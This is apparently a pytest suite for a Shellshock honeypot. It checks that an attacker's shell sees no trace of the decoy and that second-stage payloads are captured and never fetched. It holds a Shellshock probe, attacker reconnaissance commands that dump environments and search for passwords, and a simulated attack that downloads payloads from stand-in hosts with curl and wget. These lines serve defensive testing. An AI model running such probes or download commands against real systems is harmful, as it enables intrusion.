"""What an attacker with a shell sees, and what we see of the attacker."""

import gzip
import hashlib
import re

import pytest
from catalogue import SHELLSHOCK
from client import fresh_source
from waiting import until

IMAGE = "/var/lib/honeyfarm-decoy"
placements = pytest.mark.parametrize("placement", ["remote", "local"])
cgi_servers = pytest.mark.parametrize("server", ["apache", "lighttpd"])
one_server = pytest.mark.parametrize("server", ["lighttpd"])
# Written so that the search does not find itself among the processes and variables.
OURS = "hone[y]farm|hone[y]p[oa]t|deco[y]|\\bcri[u]\\b"
CONTAINERS = "\\blx[cd]"
TELLTALE = re.compile(f"{OURS}|{CONTAINERS}")


@cgi_servers
@placements
def test_nothing_running_or_mounted_names_us(farm, node, source, placement, keep):
    keep(node.armed(SHELLSHOCK, execute_placement=placement))
    files = (
        "/proc/[0-9]*/{cmdline,comm,status,cgroup,cpuset,mountinfo,environ,attr/current} /proc/{cmdline,keys,net/unix}"
    )
    look = (
        f"{{ env; hostname; uname -a; ip a; cat /proc/net/dev; ps auxww; ls -l /proc/$$/fd; cat {files}; }} 2>/dev/null"
    )
    seen = farm.shell(node.server, source, look).lower()
    expected = ("gateway_interface", "overlay", "/sbin/init", node.program, "eth0")
    assert [text for text in expected if text not in seen] == []
    assert [line for line in seen.replace("\0", "\n").splitlines() if TELLTALE.search(line)] == []


@one_server
def test_no_file_names_us(farm, node, source):
    # Debian's own programs, such as ps, know of LXC, so that word is sought in names and in what is not Debian's.
    ours = "/etc /home /run /var/www /var/log"
    search = (
        f"find / -xdev 2>/dev/null | grep -iE '{OURS}|{CONTAINERS}';"
        f" grep -rlsiE '{CONTAINERS}' {ours};"
        f" grep -rlsiE '{OURS}|DB_PASSWOR[D]' {ours} /usr/bin/bash /var/cache/ldconfig"
    )
    assert farm.shell(node.server, source, search) == "/var/www/.env\n"
    assert farm.decoy_host.call(f"grep -rliE 'honeyfarm|decoy' {IMAGE}/base {IMAGE}/site/").stdout == b""


@one_server
@placements
def test_it_looks_like_a_web_server(farm, node, source, placement, keep):
    keep(node.armed(SHELLSHOCK, execute_placement=placement))

    def shell(command):
        return farm.shell(node.server, source, command)

    assert shell("hostname") == node.name.removeprefix("honeyfarm-") + "\n"
    assert float(shell("cat /proc/uptime").split()[0]) > 10 * 24 * 3600
    assert {"systemd", "cron", "sshd"} <= set(shell("ps -eo comm").split())
    assert int(shell("grep -c ':/home/.*bash' /etc/passwd")) >= 3
    # A local clone keeps the sandbox of lighttpd's unit, which allows no routing socket.
    assert placement == "local" or "default via" in shell("ip route")
    assert "GET /" in shell("cat /var/log/www/access.log")
    assert shell("type -p curl wget perl tar top | wc -l") == "5\n"


def test_invented_data_is_the_same_on_every_node(farm):
    read = f"cat {IMAGE}/site/var/www/.env {IMAGE}/site/etc/passwd"
    assert len({node.run(read) for node in [*farm.web_nodes, farm.decoy_host]}) == 1


def test_the_vulnerable_bash_is_out_of_the_nodes_reach(farm):
    for node in (farm.web_nodes[0], farm.decoy_host):
        shock = "env 'x=() { :;}; echo shocked'"
        assert node.run(f"{shock} {IMAGE}/base/usr/bin/bash -c true") == "shocked\n"
        assert node.run(f"{shock} bash -c true") == ""
        for user in ("nobody", "www-data"):
            refusal = node.call(f"runuser -u {user} -- {IMAGE}/base/usr/bin/bash -c true")
            assert b"Permission denied" in refusal.stderr


@one_server
def test_a_second_stage_is_captured_and_not_fetched(farm, node, source, keep):
    keep(node.armed(SHELLSHOCK, timeout=5))
    payload = f"#!/bin/sh\necho {fresh_source()}\n"
    attack = (
        "cd /tmp; curl -s http://stage.example/two; wget -qO got http://192.0.2.7:8080/bot; wc -c <got;"
        f" echo -ne {payload!r} >dropped; chmod +x dropped"
    )
    assert farm.shell(node.server, source, attack) == "0\n"
    host = farm.decoy_host
    until(lambda: host.events(source, "session-ended"), "the timeout")

    assert ["curl", "-s", "http://stage.example/two"] in [
        e["process"]["args"] for e in host.events(source, "command-run")
    ]
    assert "stage.example" in str(host.events(source, "name-looked-up"))
    urls = {event["url"]["original"] for event in host.events(source, "connection-attempted")}
    assert urls == {"http://stage.example/two", "http://192.0.2.7:8080/bot"}
    digest = hashlib.sha256(payload.encode()).hexdigest()
    assert digest in [event["file"]["hash"]["sha256"] for event in host.events(source, "file-left")]
    mode, path = host.run("find /var/lib/honeyfarm -name", f"{digest}*", "-printf", "%m %p").split()
    assert (mode, gzip.decompress(host.run_bytes("cat", path))) == ("600", payload.encode())
